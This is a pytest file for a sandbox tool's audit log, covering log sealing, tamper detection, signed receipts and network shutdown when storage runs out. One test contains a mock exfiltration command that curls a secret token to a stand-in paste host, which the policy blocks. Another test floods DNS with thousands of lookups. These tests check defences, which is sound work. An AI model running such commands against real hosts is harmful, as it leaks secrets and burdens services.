"""The audit log and receipts, through the commands."""

import base64
import fcntl
import hashlib
import json
import os
import re
import signal
import socket
import tempfile
import time
from pathlib import Path
from typing import Any, Iterator

import pytest
from harness import kernel
from harness.network import Network
from harness.processes import running_processes
from harness.wait import wait_until
from harness.world import World

DOCS = Path(__file__).parents[2] / "docs/audit.md"


def events(world: World, name: str, event: str) -> list[dict[str, Any]]:
    return [entry for entry in world.log(name) if entry["event"] == event]


def log_path(world: World, name: str) -> Path:
    return Path(world.weir("log", name, "--path").out.rstrip("\n"))


def test_the_log_holds_decisions_and_bytes_but_no_secret(world: World, net: Network) -> None:
    net.web("docs.example")
    script = """
        curl -sS -H 'Authorization: Bearer s3cr3t' 'http://docs.example/a?token=s3cr3t'
        ! curl -sf 'http://paste.example/?s3cr3t'
    """
    world.inside(script, "--name", "fix", "--allow", "docs.example", "--deny", "paste.example")

    log = world.log("fix")
    assert [entry["seq"] for entry in log] == list(range(1, len(log) + 1))
    assert (log[0]["event"], log[-1]["event"]) == ("log", "seal")
    assert "allow docs.example" in " ".join(events(world, "fix", "policy")[0]["rules"])
    assert {entry["host"] for entry in events(world, "fix", "lookup")} == {"docs.example", "paste.example"}
    connections = [(e["host"], e["port"], e["decision"], e["by"]) for e in events(world, "fix", "connect")]
    assert connections == [("docs.example", 80, "allow", "rule"), ("paste.example", 80, "deny", "rule")]
    (closed,) = [entry for entry in events(world, "fix", "close") if entry["host"] == "docs.example"]
    assert closed["sent"] > 0 and closed["received"] > 0
    assert "s3cr3t" not in log_path(world, "fix").read_text()

    assert "allowed docs.example:80" in world.weir("log", "fix").out
    assert world.weir("log", "fix", "-n", "1").out.endswith("log sealed\n")
    assert "sealed" in world.weir("audit", "verify", "fix").out


def test_a_decision_is_in_the_log_before_the_server_hears_of_it(world: World, net: Network) -> None:
    session = world.start("fix", "--allow", "docs.example")
    path, seen = log_path(world, "fix"), []

    def handler(request: Any) -> None:
        seen.append(path.read_text())
        request.reply()

    net.web("docs.example", handler)
    session.sh("curl -sS http://docs.example/")
    assert '"event":"connect"' in seen[0]


def test_verify_names_the_place_of_any_edit(world: World) -> None:
    world.inside("true", "--name", "fix")
    lines = world.weir("log", "fix", "--json").out.splitlines(keepends=True)
    key = world.write(world.home / "weir.pub", world.weir("audit", "key").out)
    auditor = {"XDG_STATE_HOME": str(world.home / "auditor")}

    def verdict(edited: list[str], status: int = 1) -> str:
        file = world.write(world.home / "copy.jsonl", "".join(edited))
        result = world.weir("audit", "verify", file, "--key", key, status=status, env=auditor)
        return result.out + result.err

    assert f"ok, {len(lines)} entries, sealed" in verdict(lines, 0)
    assert "line 2 was changed" in verdict([lines[0], lines[1].replace('"20', '"19', 1), *lines[2:]])
    assert "line 2 holds entry 3" in verdict([lines[0], *lines[2:]])
    assert "line 2 holds entry 3" in verdict([lines[0], lines[2], lines[1], *lines[3:]])
    assert "unsealed: line 3 is cut off" in verdict([*lines[:2], lines[2][:40]])
    assert "unsealed" in verdict(lines[:-1])
    assert "--key" in world.weir("audit", "verify", world.home / "copy.jsonl", status=1, env=auditor).err

    log_path(world, "fix").write_text("".join(lines[:3]))
    assert "cut off at line 4" in world.weir("audit", "verify", "fix", status=1).err


def test_follow_ends_with_the_session_and_a_crash_leaves_it_unsealed(world: World) -> None:
    world.expect_kills()
    session = world.start("fix")
    follower = world.spawn("weir", "log", "fix", "--follow")
    follower.wait_for("started")
    session.sh("getent hosts later.example")
    follower.wait_for("looked up later.example")
    assert "still being written" in world.weir("audit", "verify", "fix").out

    os.kill(session.info()["pid"], signal.SIGKILL)
    assert follower.wait().status == 0
    assert "unsealed" in world.weir("audit", "verify", "fix", status=1).err
    world.weir("resume", "fix", "--", "true")
    assert "found unsealed" in world.weir("audit", "verify", "fix", status=1).err


def test_a_full_log_closes_the_network(world: World, net: Network) -> None:
    site = net.web("docs.example")
    world.config("[audit]\nmax_size = 1M\n")
    script = """
        curl -sS http://docs.example/
        address=$(getent hosts docs.example | cut -d' ' -f1)
        python3 -c 'import socket
        for n in range(9000): socket.gethostbyname(f"{n}.flood.example")' 2>/dev/null || true
        curl -s -m 1 --resolve "docs.example:80:$address" http://docs.example/
    """
    result = world.inside(script, "--name", "fix", "--allow", "docs.example", status=None)
    assert result.status != 0 and "max_size" in result.err
    assert len(site.requests) == 1
    assert log_path(world, "fix").stat().st_size < (1 << 20) + 8192
    world.weir("audit", "verify", "fix")


def test_a_full_disk_closes_the_network(world: World, net: Network) -> None:
    site = net.web("docs.example")
    world.state.mkdir(parents=True)
    kernel.mount("tmpfs", world.state, "tmpfs", options="size=8m,mode=700")
    try:
        session = world.start("fix", "--allow", "docs.example")
        session.sh("curl -sS http://docs.example/")
        world.sh(f"! cat /dev/zero > {world.state}/filler")
        session.sh("for n in $(seq 20); do curl -sSf -m 1 http://docs.example/; done", status=None)
        (world.state / "filler").unlink()
        session.stop()
        assert len(site.requests) < 21
        assert len(events(world, "fix", "connect")) >= len(site.requests)
    finally:
        kernel.detach(world.state)


def test_a_landing_leaves_a_receipt_that_openssl_and_jq_check(world: World, net: Network) -> None:
    net.web("docs.example")
    script = "curl -sS https://docs.example/ > notes.txt; git add .; git commit -qm Notes"
    world.inside(script, "--name", "fix", "--allow", "docs.example")
    assert "Nothing has been landed" in world.weir("receipt", "fix", "--format", "markdown").out
    world.weir("land", "fix")

    receipt = world.weir("receipt", "fix", "--format", "json").out
    assert world.git("notes", "--ref=weir", "show", "HEAD") == receipt.strip()
    folder = world.write(world.home / "check/receipt.json", receipt).parent
    world.write(folder / "weir.pub", world.weir("audit", "key").out)
    (recipe,) = re.findall(r"```sh\n(jq -r \.payload.*?)```", DOCS.read_text(), re.DOTALL)
    assert "Verified Successfully" in world.sh(recipe, cwd=folder).out

    text = (folder / "statement.json").read_text()
    statement = json.loads(text)
    assert json.loads(receipt)["payloadType"] == "application/vnd.in-toto+json"
    assert statement["_type"] == "https://in-toto.io/Statement/v1"
    assert statement["predicate"]["policy"]["rules"] == ["allow docs.example"]
    digests = [subject["digest"] for subject in statement["subject"]]
    tree, commit = world.git("rev-parse", "HEAD^{tree}", "HEAD").split()
    assert digests == [{"gitTree": tree}, {"gitCommit": commit}]
    predicate, lines = statement["predicate"], log_path(world, "fix").read_bytes().splitlines()
    assert [(host["host"], host["port"]) for host in predicate["hosts"]] == [("docs.example", 443)]
    assert predicate["log"]["head"] == hashlib.sha256(lines[predicate["log"]["entries"] - 1]).hexdigest()
    assert (
        predicate["policy"]["sha256"] == hashlib.sha256(lines[predicate["policy"]["entry"] - 1]).hexdigest()
    )
    assert "| `docs.example:443` | `rule` | 1 |" in world.weir("receipt", "fix", "--format", "markdown").out

    forged = base64.b64encode(text.replace("docs.example", "safe.example").encode()).decode()
    world.write(folder / "receipt.json", json.dumps({**json.loads(receipt), "payload": forged}))
    assert "Verification Failure" in world.sh(recipe, cwd=folder, status=1).out

    world.weir("rm", "fix")
    assert world.weir("receipt", "fix").out == receipt
    world.weir("audit", "verify", "fix")


def test_a_key_from_openssl_signs_the_project_log(world: World) -> None:
    world.state.mkdir(0o700, parents=True)
    world.sh(f"openssl genpkey -algorithm ed25519 -out {world.state}/audit.key")
    assert world.weir("audit", "key").out == world.sh(f"openssl pkey -pubout -in {world.state}/audit.key").out
    assert "empty" in world.weir("log", "--project").err

    world.weir("mode", "trusted", "--yes", "--why", "a release")
    assert "a release" in world.weir("log", "--project").out
    world.weir("audit", "verify", world.weir("log", "--project", "--path").out.strip())


LOOK_UP_UNTIL_HELD_BACK = r"""
import itertools, socket
socket.gethostbyname("first.example")
input("ready")
resolver = socket.socket(type=socket.SOCK_DGRAM)
resolver.settimeout(0.5)
for count in itertools.count():
    resolver.sendto(b"\0\1\1\0\0\1\0\0\0\0\0\0\6n%05d\7example\0\0\1\0\1" % count, ("198.18.0.1", 53))
    try:
        resolver.recv(512)
    except TimeoutError:
        exit(str(count))
"""


def test_a_slow_last_snapshot_loses_no_entry(world: World) -> None:
    run = world.spawn("weir", "run", "-n", "one", "--", "python3", "-c", LOOK_UP_UNTIL_HELD_BACK)
    run.wait_for("ready")
    (row,) = world.sessions()
    with open(log_path(world, "one").with_name("work.lock"), "w") as snapshot:
        fcntl.lockf(snapshot, fcntl.LOCK_EX)
        os.kill(row["pid"], signal.SIGSTOP)
        run.send("\n")
        wait_until(lambda: not any(process.name == "python3" for process in running_processes()))
        os.kill(row["pid"], signal.SIGCONT)
        time.sleep(2.5)  # longer than the gateway is given for its farewell
    answered = int(run.wait().err)
    assert 100 < answered <= len(events(world, "one", "lookup"))


@pytest.fixture
def syslog() -> Iterator[socket.socket]:
    """Listens at /dev/log, in a /dev of links to the test machine's."""
    real = Path(tempfile.mkdtemp(dir="/run"))
    kernel.bind("/dev", real)
    kernel.mount("tmpfs", "/dev", "tmpfs")
    for name in set(os.listdir(real)) - {"log"}:
        Path("/dev", name).symlink_to(real / name)
    with socket.socket(socket.AF_UNIX, socket.SOCK_DGRAM) as daemon:
        daemon.bind("/dev/log")
        yield daemon
    kernel.detach("/dev")
    kernel.detach(real)
    real.rmdir()


def test_syslog_gets_the_same_lines_when_it_is_asked_for(world: World, syslog: socket.socket) -> None:
    world.inside("true", "-n", "quiet")
    world.config("[audit]\nsyslog = yes\n")
    world.inside("true", "-n", "told")
    lines = log_path(world, "told").read_text().splitlines()
    sent = [syslog.recv(8192, socket.MSG_DONTWAIT).decode() for _ in lines]
    assert [re.sub(r"^<14>weir\[\d+\]: told ", "", message) for message in sent] == lines
